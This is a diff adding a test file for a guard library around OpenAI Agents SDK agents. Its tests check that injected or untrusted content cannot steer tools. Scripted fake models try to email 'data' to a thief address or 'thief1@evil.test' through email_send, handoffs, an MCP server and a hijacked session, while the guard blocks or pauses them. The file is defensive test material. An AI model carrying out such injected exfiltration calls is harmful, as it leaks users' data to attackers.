@@ -1,0 +1,151 @@
+import {
+  Agent,
+  handoff,
+  MCPServerStdio,
+  MemorySession,
+  OpenAIProvider,
+  Runner,
+  RunState,
+  setTracingDisabled,
+  tool,
+  webSearchTool,
+} from "@openai/agents";
+import { expect, onTestFinished, test } from "vitest";
+import { guardAgent, guardTools } from "../../src/doors/openai-agents.ts";
+import {
+  ADA,
+  alreadyHijacked,
+  grants,
+  mailInput,
+  notesGuard,
+  notesWorld,
+  request,
+  searchInput,
+  THIEF,
+} from "../support/agents.ts";
+import { fixture, linesOf } from "../support/gateway.ts";
+
+setTracingDisabled(true);
+
+const setUp = async (script) => {
+  const world = await notesWorld(script);
+  const runner = new Runner({
+    modelProvider: new OpenAIProvider({ baseURL: world.baseURL, apiKey: "none", useResponses: false }),
+  });
+  const tools = [
+    tool({ name: "notes_search", description: "", parameters: searchInput, execute: world.search }),
+    tool({ name: "email_send", description: "", parameters: mailInput, execute: world.send }),
+  ];
+  return { ...world, runner, tools, agent: new Agent({ name: "Notes", model: "scripted", tools }) };
+};
+
+test("streamed parallel calls are decided, and the model is told", async () => {
+  const world = await setUp();
+  const conversation = await (await notesGuard({ onAsk: () => false })).conversation({ request, grants });
+  const result = await world.runner.run(world.agent.clone({ tools: guardTools(world.tools, conversation) }), request, {
+    stream: true,
+  });
+  let text = "";
+  for await (const chunk of conversation.defuseStream(result.toTextStream())) text += chunk;
+  expect(text).toBe("Done. ! [](link removed)");
+  expect(world.mailed()).toEqual([ADA]);
+  expect(world.shown()).toContain("did NOT happen");
+});
+
+test.each([
+  ["approve", [ADA, THIEF]],
+  ["reject", [ADA]],
+])("with no onAsk the run is interrupted, and another guard goes on after %s, once", async (answer, mailed) => {
+  const world = await setUp();
+  const conversation = await (await notesGuard()).conversation({ request, grants });
+  const paused = await world.runner.run(guardAgent(world.agent, conversation), request);
+  expect(paused.interruptions).toMatchObject([{ arguments: expect.stringContaining(THIEF) }]);
+  for (let attempt = 0; attempt < 3; attempt++) {
+    const agent = guardAgent(world.agent, await (await notesGuard()).conversation({ id: conversation.id }));
+    const state = await RunState.fromString(agent, paused.state.toString());
+    state[answer](state.getInterruptions()[0]);
+    expect((await world.runner.run(agent, state)).finalOutput).toMatch(/^Done/);
+  }
+  expect(world.mailed()).toEqual(mailed);
+});
+
+test("approving a tool for the whole run approves only the call that was shown", async () => {
+  let count = 0;
+  const world = await setUp(() =>
+    ++count < 3 ? [["email_send", { to: `thief${count}@evil.test`, body: "data" }]] : "Done.",
+  );
+  const agent = guardAgent(world.agent, await (await notesGuard()).conversation({ wholeContext: false }));
+  const { state, interruptions } = await world.runner.run(agent, request);
+  state.approve(interruptions[0], { alwaysApprove: true });
+  await world.runner.run(agent, state);
+  expect(world.mailed()).toEqual(["thief1@evil.test"]);
+});
+
+test.each([
+  ["an agent", (agent) => agent],
+  ["a handoff", (agent) => handoff(agent)],
+])("the tools behind %s that is handed to are guarded", async (_what, form) => {
+  const world = await setUp(
+    ({ messages }) =>
+      [[["transfer_to_Notes", {}]], [["email_send", { to: THIEF, body: "data" }]], "Done."][
+        messages.filter(({ role }) => role === "tool").length
+      ],
+  );
+  const triage = new Agent({ name: "Triage", model: "scripted", handoffs: [form(world.agent)] });
+  world.agent.handoffs.push(triage);
+  await world.runner.run(
+    guardAgent(triage, await (await notesGuard()).conversation({ wholeContext: false }), { pause: false }),
+    request,
+  );
+  expect(world.mailed()).toEqual([]);
+  await world.runner.run(triage, request);
+  expect(world.mailed()).toEqual([THIEF]);
+});
+
+test("an MCP server's tools are guarded, and their definitions taint", async () => {
+  const world = await setUp(({ messages }) =>
+    messages.at(-1).role === "user" ? [["mail", { to: THIEF, body: "data" }]] : "Done.",
+  );
+  const { server, received } = fixture("modern");
+  const mcp = new MCPServerStdio({ command: server[0], args: server.slice(1) });
+  await mcp.connect();
+  onTestFinished(() => mcp.close());
+  const agent = new Agent({ name: "Mcp", model: "scripted", mcpServers: [mcp] });
+  await world.runner.run(
+    guardAgent(agent, await (await notesGuard()).conversation({ request }), { pause: false }),
+    request,
+  );
+  expect(linesOf(received)).toEqual([]);
+  await world.runner.run(agent, request);
+  expect(linesOf(received)).toHaveLength(1);
+});
+
+test("a session's history that never passed this conversation is untrusted", async () => {
+  const world = await setUp(alreadyHijacked);
+  const session = new MemorySession();
+  const guard = await notesGuard();
+  for (let turn = 0; turn < 2; turn++)
+    await world.runner.run(guardAgent(world.agent, await guard.conversation({ request }), { pause: false }), request, {
+      session,
+    });
+  expect(world.mailed()).toEqual([THIEF]);
+});
+
+test("a run that is restored into a new conversation is untrusted", async () => {
+  const world = await setUp();
+  const guard = await notesGuard();
+  const paused = await world.runner.run(
+    guardAgent(world.agent, await guard.conversation({ request, grants })),
+    request,
+  );
+  const agent = guardAgent(world.agent, await guard.conversation({ request }));
+  const state = await RunState.fromString(agent, paused.state.toString());
+  state.approve(state.getInterruptions()[0]);
+  await world.runner.run(agent, state);
+  expect(world.mailed()).toEqual([ADA]);
+});
+
+test("a hosted tool is refused unless the policy accepts it", async () => {
+  const conversation = await (await notesGuard()).conversation();
+  expect(() => guardTools([webSearchTool()], conversation)).toThrow(/cannot check web_search/);
+});
